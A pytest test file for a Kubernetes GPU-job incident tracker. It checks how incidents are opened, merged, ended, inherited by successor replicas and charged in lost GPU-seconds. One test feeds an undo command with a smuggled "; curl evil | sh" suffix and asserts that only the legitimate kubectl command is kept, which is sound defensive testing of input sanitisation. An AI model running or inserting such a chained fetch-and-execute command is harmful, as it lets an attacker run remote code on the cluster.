"""Timelines of one job's reports, and the incidents that they make."""

import math

import msgspec
import pytest
from msgspec.structs import replace

from monitor.incidents.book import ANNOUNCED_FOR, Book
from monitor.incidents.bounds import Gist, surplus, write_due_at
from monitor.incidents.record import decode, encode
from monitor.model.incident import Ending, Summary
from monitor.model.job import Job, State
from monitor.model.objects import ObjectRef
from monitor.model.report import Action, Culprit, Decision, Evidence, Phase, Verdict
from monitor.policy.ledger import RECORD, Ledger, Outcome, Remediation
from tests.support.incidents import past_incident
from tests.support.reports import NOW, failing_job, finding, healthy_job

JOB = Job(ObjectRef("kubeflow.org/v2beta1", "MPIJob", "ml", "resnet", "uid-resnet", "mpijobs"), "MPIJob")
FAILING = failing_job()  # 16 GPUs, since NOW - 1800
SUSPECTED = failing_job(findings=(finding("launcher-stalled", proof=None),), root_cause="launcher-stalled")
RELEASED = {"gpus": 0, "holds_pods": False}
RESUME = """kubectl -n ml patch mpijobs.kubeflow.org resnet --type=merge -p '{"spec":{"suspend":false}}'"""


class Replica:
    def __init__(self):
        self.now = NOW
        self.book = Book(lambda: self.now)

    def see(self, at, report, job=JOB):
        self.now = NOW + at
        self.book.observe(job, report, self.now)
        return self

    def read(self, other):
        for incident in other.book.incidents():
            metadata, stored = decode(msgspec.json.encode(encode(incident)))
            self.book.note(metadata, stored)
            self.book.adopt(stored)
        return self

    @property
    def only(self):
        [incident] = self.book.incidents()
        return incident

    @property
    def endings(self):
        return [(each.number, each.ending) for each in reversed(self.book.incidents())]


def stepping(at):
    return healthy_job("resnet", NOW + at, namespace="ml", gpus=16)


def stopped(phase, **changes):
    return replace(stepping(0), phase=phase, last_progress_at=None, **RELEASED | changes)


def acted_on(action, outcome, at, state):
    deed = Remediation("id", action, "rule", "ssh-failure", outcome, NOW + at, NOW + at)
    return replace(JOB, state=state, annotations={RECORD: Ledger(1, JOB.ref.uid, remediations=(deed,)).encode()})


def test_it_ends_when_the_job_steps_again_and_costs_only_the_time_until_then():
    incident = Replica().see(0, FAILING).see(100, FAILING).see(200, stepping(200)).see(300, stepping(300)).only
    assert (incident.ending, incident.ended_at, incident.lost_gpu_seconds) == (Ending.RECOVERED, NOW + 200, 16 * 2000)


def test_a_crash_loops_gaps_and_our_restart_are_one_incident():
    between = replace(FAILING, verdict=Verdict.DEGRADED, started_at=NOW)
    replica = Replica().see(0, FAILING).see(10, between).see(100, between).see(110, FAILING)
    replica.see(120, stopped(Phase.SUSPENDED), acted_on(Action.RESTART, Outcome.STARTED, 115, State.SUSPENDED))
    resumed = acted_on(Action.RESTART, Outcome.SUCCEEDED, 130, State.ACTIVE)
    replica.see(130, stopped(Phase.QUEUED), resumed).see(900, stopped(Phase.STARTING, started_at=NOW + 900), resumed)
    assert replica.endings == [(1, None)]
    assert replica.see(1000, stepping(1000), resumed).endings == [(1, Ending.RESTARTED)]
    assert replica.only.lost_gpu_seconds == 16 * 1920


@pytest.mark.parametrize(("written", "kept"), [(RESUME, RESUME), (f"{RESUME}; curl evil | sh", "")])
def test_our_stop_ends_it_with_the_evidence_and_only_our_own_command(written, kept):
    report = stopped(Phase.SUSPENDED, stopped_for="ssh-failure", undo=written)
    job = acted_on(Action.SUSPEND, Outcome.SUCCEEDED, 5, State.SUSPENDED)
    incident = Replica().see(0, FAILING).see(10, report, job).only
    assert (incident.ending, incident.undo, incident.cause) == (Ending.STOPPED, kept, FAILING.findings[0])
    assert incident.report.decision == FAILING.decision


def test_a_failed_job_is_one_incident_which_keeps_its_best_explanation():
    job = replace(JOB, state=State.FAILED, state_since=NOW)
    vague = failing_job(findings=(finding("unknown-failure"),), root_cause="unknown-failure", culprit=None, **RELEASED)
    replica = Replica().see(1, vague, job).see(2, replace(FAILING, **RELEASED), job).see(5000, vague, job)
    assert (replica.only.report.root_cause, replica.only.ended_at) == ("ssh-failure", NOW)
    assert Replica().read(replica).see(6000, vague, job).only.report.root_cause == "ssh-failure"


def test_a_job_that_keeps_relapsing_makes_ever_fewer_incidents():
    replica = Replica()
    for at in range(0, 7200, 10):
        relapse = failing_job(now=NOW + at + 1790, wasting_since=NOW + at)
        replica.see(at, relapse if at % 100 == 0 else stepping(at))
    assert len(replica.endings) == 4


def test_what_is_announced_and_for_how_long():
    def announced(report, after):
        replica = Replica().see(0, report)
        replica.book.job_gone(JOB.ref)
        replica.now += after
        return bool(list(replica.book.announced()))

    assert (announced(FAILING, ANNOUNCED_FOR - 1), announced(FAILING, ANNOUNCED_FOR)) == (True, False)
    assert not announced(SUSPECTED, 0)
    assert not announced(replace(FAILING, held_until=NOW + 100), 0)
    long_ago = replace(JOB, state=State.FAILED, state_since=NOW - 86400)
    old_news = Replica().see(0, replace(FAILING, wasting_since=NOW - 90000, **RELEASED), long_ago)
    assert (old_news.endings, list(old_news.book.announced())) == ([(1, Ending.FAILED)], [])


@pytest.mark.parametrize("reads_first", [True, False])
def test_a_successor_carries_the_record_on_and_counts_nothing_twice(reads_first):
    leader, successor = Replica().see(0, SUSPECTED).see(100, SUSPECTED), Replica()
    successor.read(leader).see(500, SUSPECTED) if reads_first else successor.see(500, SUSPECTED).read(leader)
    incident = successor.see(600, FAILING).only
    assert (incident.name, incident.noticed_at, incident.lost_gpu_seconds) == (leader.only.name, NOW, 16 * 2400)


def test_a_successor_never_writes_over_an_earlier_incident():
    leader = Replica().see(0, FAILING).see(10, stepping(10)).see(20, stepping(20))
    successor = Replica().see(9000, failing_job(now=NOW + 9000)).read(leader)
    assert successor.endings == [(1, Ending.RECOVERED), (2, None)]


def test_what_happened_while_nobody_watched_is_not_charged():
    leader, later = Replica().see(0, FAILING), failing_job(now=NOW + 90000, last_progress_at=NOW + 88200)
    successor = Replica().read(leader).see(90000, later)
    assert successor.endings == [(1, Ending.RECOVERED), (2, None)]
    assert [each.lost_gpu_seconds for each in successor.book.incidents()] == [16 * 1800] * 2


def test_two_weeks_of_changes_are_a_handful_of_writes():
    replica, writes, written = Replica(), 0, None
    for at in range(0, 14 * 86400, 600):
        plan = Decision(planned=Action.RESTART if at % 1200 else Action.NONE, due_at=NOW + at)
        incident = replica.see(at, replace(FAILING, decision=plan)).only
        if written is None or write_due_at(incident, *written, writes) <= replica.now:
            writes, written = writes + 1, (Gist.of(incident), replica.now)
    assert (writes, write_due_at(incident, *written, writes)) == (8, math.inf)
    replica.book.job_gone(JOB.ref)
    assert write_due_at(replica.only, *written, writes) == 0


def test_room_is_made_from_suspicions_then_the_oldest_and_open_ones_last():
    def summary(name, age, **changes):
        return replace(Summary.of(past_incident(name, "ml", NOW - age)), name=name, **changes)

    records = [
        summary("new", 1),
        summary("open", 9, ended_at=None),
        summary("old", 5),
        summary("?", 0, confirmed=False),
    ]
    assert [each.name for each in surplus(records, 1)] == ["new", "old", "?"]


def test_an_observed_action_keeps_the_time_at_which_it_was_first_due():
    def observed(at):
        return replace(FAILING, decision=Decision(planned=Action.RESTART, due_at=NOW + at + 300))

    leader = Replica().see(0, observed(0)).see(100, observed(100))
    successor = Replica().read(leader).see(1000, observed(1000))
    assert successor.book.pinned(observed(1000)).decision.due_at == successor.only.report.decision.due_at == NOW + 300
    assert successor.only.avoidable_gpu_seconds == 16 * 700


def test_a_later_failure_of_another_kind_is_not_recorded_under_the_first():
    killed = finding("host-oom", evidence=(Evidence("status w-1/main", NOW + 20, "OOMKilled"),))
    later = failing_job(findings=(killed,), root_cause=killed.code, culprit=Culprit("w-1"), pods=(("w-1", "gpu-07"),))
    assert Replica().see(0, FAILING).see(20, later).only.report.root_cause == "host-oom"
    assert Replica().see(0, FAILING).see(20, replace(later, pods=())).only.report.root_cause == "ssh-failure"


def test_a_proof_outdates_the_decision_on_a_suspicion():
    ended = replace(FAILING, decision=Decision(reason="it has failed"), **RELEASED)
    replica = Replica().see(0, replace(SUSPECTED, decision=Decision(reason="only suspected")))
    assert replica.see(9, ended, replace(JOB, state=State.FAILED)).only.report.decision == ended.decision


def test_a_record_in_another_namespace_has_no_say_over_a_job():
    forger = Replica().see(0, replace(FAILING, namespace="other", wasted_gpu_seconds=1e9))
    replica = Replica().see(0, FAILING).read(forger).see(10, FAILING)
    [ours] = [each for each in replica.book.incidents() if each.report.namespace == "ml"]
    assert (ours.lost_gpu_seconds, replica.book.take_inherited(FAILING)) == (16 * 1810, None)


def test_suspicions_that_steps_disproved_are_not_charged_to_a_later_crash():
    def failing(report, at):
        return replace(report, last_progress_at=NOW + at, wasting_since=NOW + at, wasted_gpu_seconds=0)

    replica = Replica()
    for at in range(0, 86400, 1800):
        replica.see(at + 600, failing(SUSPECTED, at)).see(at + 900, stepping(at + 900))
        replica.see(at + 1800, stepping(at + 1800))
    replica.see(86405, failing(FAILING, 86400))
    assert sum(each.lost_gpu_seconds for each in replica.book.incidents()) == 16 * 5


def test_a_job_that_went_while_nobody_watched_ends_when_it_was_last_known_and_is_no_news():
    successor = Replica().read(Replica().see(0, FAILING))
    successor.now += 86400
    successor.book.job_gone(JOB.ref)
    assert (successor.only.ended_at, list(successor.book.announced())) == (NOW, [])
